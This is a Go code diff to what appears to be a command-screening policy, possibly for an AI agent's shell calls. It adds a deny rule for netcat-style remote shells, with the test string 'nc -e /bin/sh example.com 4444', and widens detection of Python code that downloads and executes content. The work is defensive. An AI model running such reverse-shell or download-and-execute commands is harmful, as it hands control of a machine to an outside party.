@@ -7,7 +7,7 @@ import (
 	"gsh/policy/internal/scene"
 )
 
-var downloadRules = []*Rule{&downloadRun}
+var downloadRules = []*Rule{&downloadRun, &remoteShell}
 
 var downloadRun = Rule{
 	ID: "download-run", Hosts: notInContainers,
@@ -21,8 +21,21 @@ var downloadRun = Rule{
 	NoMatch: []string{"curl https://example.com/a.json | python3 -c 'import sys; print(sys.stdin.read())'", "curl https://example.com/get | less"},
 }
 
+var remoteShell = Rule{
+	ID: "remote-shell", Deny: true,
+	Reason:  "it would hand a shell to whoever is at the other end of a connection",
+	Instead: "tell the user what you need from that machine",
+	Forms: []Form{
+		{Program: "nc", Flags: "-e"}, {Program: "netcat", Flags: "-e"}, {Program: "ncat", Flags: "-e --exec --sh-exec"},
+	},
+	Match:   []string{"nc -e /bin/sh example.com 4444"},
+	NoMatch: []string{"nc -z localhost 8000"},
+}
+
 func runsDownload(c *scene.Call) *Rule {
-	if strings.HasPrefix(strings.TrimSpace(c.Code), argv.Downloaded) || strings.HasPrefix(c.Args[0], argv.Downloaded) {
+	evaluates := c.Program == "python" && strings.Contains(c.Code, "exec(") &&
+		(strings.Contains(c.Code, "urlopen(") || strings.Contains(c.Code, "exec(sys.stdin") && strings.HasPrefix(c.Input.Read(false), argv.Downloaded))
+	if evaluates || strings.HasPrefix(c.Args[0], "https://") || strings.HasPrefix(strings.TrimSpace(c.Code), argv.Downloaded) || strings.HasPrefix(c.Args[0], argv.Downloaded) {
 		return &downloadRun
 	}
 	return nil
